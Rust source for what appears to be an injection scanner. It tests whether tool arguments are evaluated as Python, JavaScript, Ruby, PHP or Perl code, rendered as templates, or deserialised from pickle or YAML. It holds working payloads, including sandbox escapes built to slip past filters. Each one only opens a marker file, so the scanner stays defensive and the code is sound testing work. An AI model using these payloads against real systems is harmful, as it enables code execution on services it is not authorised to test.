//! Code and template injection: is a value evaluated?

use base64::Engine;
use base64::prelude::BASE64_STANDARD;

use super::Prober;
use crate::exercise::Executor;
use crate::exercise::arguments::{any_of, last_word};
use crate::model::event::{Action, File};
use crate::model::probe::{ARITHMETIC, CODE_FOLDER, Kind};
use crate::text::paths::file_name;
use crate::text::words;

struct Language {
    programs: &'static [&'static str],
    /// Each opens the file `§`. The first is the plainest; the others do without what a guard often takes away.
    expressions: &'static [&'static str],
    /// Joins two strings.
    plus: &'static str,
}

const PYTHON_GLOBALS: &str = "[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='catch_warnings'][0]()._module.__builtins__['op'+'en'](§)";
const JAVASCRIPT: &str = "[].map.constructor('return pro'+'cess')().getBuiltinModule('fs').openSync(§)";
const LANGUAGES: &[Language] = &[
    Language { programs: &["python"], expressions: &["open(§)", "eval('op'+'en')(§)", PYTHON_GLOBALS], plus: "+" },
    Language {
        programs: &["node", "bun", "deno"],
        expressions: &[
            "process.getBuiltinModule('fs').openSync(§)",
            "require('fs').openSync(§)",
            JAVASCRIPT,
            "this.constructor.constructor('return process')().getBuiltinModule('fs').openSync(§)",
        ],
        plus: "+",
    },
    Language { programs: &["ruby"], expressions: &["File.open(§)"], plus: "+" },
    Language { programs: &["php"], expressions: &["fopen(§,'r');"], plus: "." },
    Language { programs: &["perl"], expressions: &["open(F,§)"], plus: "." },
];
/// `§` is the expression.
const TEMPLATES: &[&str] = &["{{§}}", "${§}", "<%=§%>", "#{§}"];
const TEMPLATE_CODE: &[&str] = &[
    "{{lipsum.__globals__.__builtins__.open(§)}}",
    "{{range.constructor('return process')().getBuiltinModule('fs').openSync(§)}}",
    "${open(§)}",
    "${process.getBuiltinModule('fs').openSync(§)}",
    "<%=process.getBuiltinModule('fs').openSync(§)%>",
];

/// The marker's file, in two halves: a tool that only picks paths out of a text does not open it.
fn file_expression(plus: &str) -> String {
    format!("'{CODE_FOLDER}'{plus}'@'")
}

impl<E: Executor> Prober<'_, '_, E> {
    /// Returns whether the marker's code ran.
    pub(super) async fn code(&mut self, reply_differs: bool) -> bool {
        let is_for_code = ["expression", "expr", "formula", "code", "script", "condition", "filter", "equation"]
            .contains(&last_word(self.name()).as_str());
        let started = self.scheduler.executor.startup_events().iter().chain(&self.baseline.events);
        let started = started.flat_map(|event| match &event.action {
            Action::Exec { path, .. } | Action::Read(File { path, .. }) => Some(path),
            _ => None,
        });
        let paths: Vec<&String> = started.collect();
        // A script's interpreter is not seen to start, but its libraries are seen to load.
        let is_used = |program: &&str| {
            paths.iter().any(|path| file_name(path).starts_with(*program) || path.contains(&format!("/lib/{program}")))
        };
        let is_node = paths.iter().any(|path| path.ends_with("js"));
        let is_server_language = |language: &&Language| {
            language.programs.iter().any(is_used) || is_node && language.programs.contains(&"node")
        };
        for language in LANGUAGES.iter().filter(is_server_language).collect::<Vec<_>>() {
            let all: Vec<String> =
                language.expressions.iter().map(|code| code.replace('§', &file_expression(language.plus))).collect();
            let first = self.send_probe(Kind::Code, |_, marker| all[0].replace('@', marker)).await;
            let plus = language.plus;
            let quoted = ["'", "\""].map(|quote| format!("^{quote}{plus}{}{plus}{quote}", all[0]));
            let is_guarded = is_for_code || first.reply_differs && first.reply.contains("defined");
            let others = all[1..].iter().filter(|_| is_guarded).chain(quoted.iter().filter(|_| reply_differs));
            if first.is_confirmed || self.try_payloads(Kind::Code, others).await {
                return true;
            }
        }
        self.deserialisers().await
    }

    async fn deserialisers(&mut self) -> bool {
        let words = [&self.tool().description_words[..], &self.tool().words, &words(self.name())].concat();
        let pickle =
            |_: &str, marker: &str| BASE64_STANDARD.encode(format!("cbuiltins\nopen\n(V{CODE_FOLDER}{marker}\ntR."));
        // `\x2f` is a slash only to a YAML parser.
        let yaml = format!("!!python/object/apply:builtins.open [\"{}@\"]", CODE_FOLDER.replace('/', "\\x2f"));
        any_of(&words, &["yaml", "yml"]) && self.try_payloads(Kind::Code, &[&yaml]).await
            || any_of(&words, &["pickle", "pickled", "base64", "serialized", "serialised", "deserialize"])
                && self.send_probe(Kind::Code, pickle).await.is_confirmed
    }

    pub(super) async fn template(&mut self) {
        let each: Vec<String> = TEMPLATES.iter().map(|form| format!("@{}", form.replace('§', ARITHMETIC.0))).collect();
        let all = self.send_probe(Kind::Template, |_, marker| each.join(" ").replace('@', marker)).await;
        let is_for_templates = any_of(&self.tool().description_words, &["template", "templates"]);
        if all.is_confirmed || is_for_templates && all.reply_differs {
            self.try_payloads(Kind::Template, &each).await;
        }
        // What a template gives may go where no reply shows it.
        let has_engine =
            self.has_loaded(&["/jinja2/", "/mako/", "/nunjucks/", "/ejs/"]) && !self.baseline.used_network();
        let is_likely = all.is_confirmed || is_for_templates || has_engine && !self.baseline.text.contains(&self.value);
        if is_likely && self.scheduler.config.is_sealed {
            let code: Vec<String> = TEMPLATE_CODE.iter().map(|form| form.replace('§', &file_expression("+"))).collect();
            let count = if all.is_confirmed || is_for_templates { code.len() } else { 1 };
            self.try_payloads(Kind::TemplateCode, &code[..count]).await;
        }
    }

    pub(super) fn has_loaded(&self, fragments: &[&str]) -> bool {
        let first_calls = self.scheduler.tools.iter().filter_map(|tool| tool.attempts.first());
        let events =
            self.scheduler.executor.startup_events().iter().chain(first_calls.flat_map(|call| &call.response.events));
        let mut loaded = events.filter(|event| event.error.is_none()).filter_map(|event| event.action.file_read());
        loaded.any(|file| fragments.iter().any(|fragment| file.path.contains(fragment)))
    }
}
